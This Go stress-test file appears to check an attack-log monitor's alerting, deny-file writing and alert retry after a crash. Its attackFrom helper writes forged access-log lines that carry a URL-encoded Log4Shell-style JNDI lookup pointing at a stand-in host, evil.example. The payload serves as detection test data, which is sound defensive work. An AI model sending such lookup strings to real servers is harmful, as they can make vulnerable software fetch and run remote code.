//go:build stress && linux

package stress

import (
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"os"
	"strings"
	"syscall"
	"time"
)

const (
	olderAttacker, newerAttacker = "203.0.113.1", "203.0.113.2"
	accessLog                    = "/tmp/access.log"
	// The webhook refuses alerts while this file is there.
	webhookDown = "/tmp/webhook-down"
)

// configureMonitor gives the monitor a log, a deny file, and a webhook that adds what it takes to the trial's memo.
func (m *machine) configureMonitor() {
	webhook := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body) // The monitor may be killed as it sends.
		if _, err := os.Stat(webhookDown); err == nil {
			w.WriteHeader(http.StatusServiceUnavailable)
			return
		}
		m.mutex.Lock()
		defer m.mutex.Unlock()
		m.memo += string(body)
	}))
	m.t.Cleanup(webhook.Close)
	write(m.t, accessLog, "")
	m.write("varying/deny.conf", "")
	m.need(m.does("monitor configure --webhook " + webhook.URL + " --pause-mode on --deny-file " + home + "/varying/deny.conf --max-cpu 100"))
}

func (m *machine) startMonitor() *process { return m.start("beam monitor --file "+accessLog, "") }

func (m *machine) appendToLog(lines []byte) {
	file, err := os.OpenFile(accessLog, os.O_WRONLY|os.O_APPEND, 0)
	m.must(err)
	defer file.Close()
	_, err = file.Write(lines)
	m.must(err)
}

func (m *machine) attackFrom(address string) {
	m.appendToLog(fmt.Appendf(nil, `%s - - [%s] "GET /item?id=1%%24%%7Bjndi:ldap://evil.example/a%%7D HTTP/1.1" 200 5 "-" "curl/8"`+"\n",
		address, time.Now().Format("02/Jan/2006:15:04:05 -0700")))
}

func (m *machine) isStored(address string) bool {
	return len(m.column(stateDir, `SELECT id FROM findings WHERE sender = '`+address+`'`)) > 0
}

func (m *machine) isAlerted(address string) bool {
	m.mutex.Lock()
	defer m.mutex.Unlock()
	return strings.Contains(m.memo, address)
}

func (m *machine) isReported(address string) bool {
	if deny := content("varying/deny.conf"); deny != "" && !strings.HasSuffix(deny, ";\n") {
		m.broke(keepsFiles, "the deny file is half written: %s", deny)
	}
	return m.isStored(address) && m.isAlerted(address)
}

// monitorFinds runs the monitor through an attack, until it has alerted and has shown the finding.
func (m *machine) monitorFinds(address string) bool {
	monitor := m.startMonitor()
	found := m.await(monitor, func() bool {
		m.attackFrom(address)
		return m.isAlerted(address) && strings.Contains(monitor.output(), address)
	})
	return m.stop(monitor) && found
}

func killMonitorWithAlertWaiting(m *machine) {
	m.configureMonitor()
	write(m.t, webhookDown, "")
	monitor := m.startMonitor()
	m.need(m.await(monitor, func() bool {
		m.attackFrom(newerAttacker)
		return strings.Contains(monitor.output(), "will be sent again") && content(".beam/monitor/positions") != ""
	}))
	monitor.signal(syscall.SIGKILL)
	monitor.Wait()
	m.need(m.isStored(newerAttacker)) // This also takes the store's side files in.
	m.must(os.Remove(webhookDown))
}

func monitorSendsWhatWaited(m *machine) bool {
	monitor := m.startMonitor()
	sent := m.await(monitor, func() bool { return m.isAlerted(newerAttacker) || strings.Contains(monitor.output(), "/unsent") })
	return m.stop(monitor) && sent && m.isAlerted(newerAttacker)
}
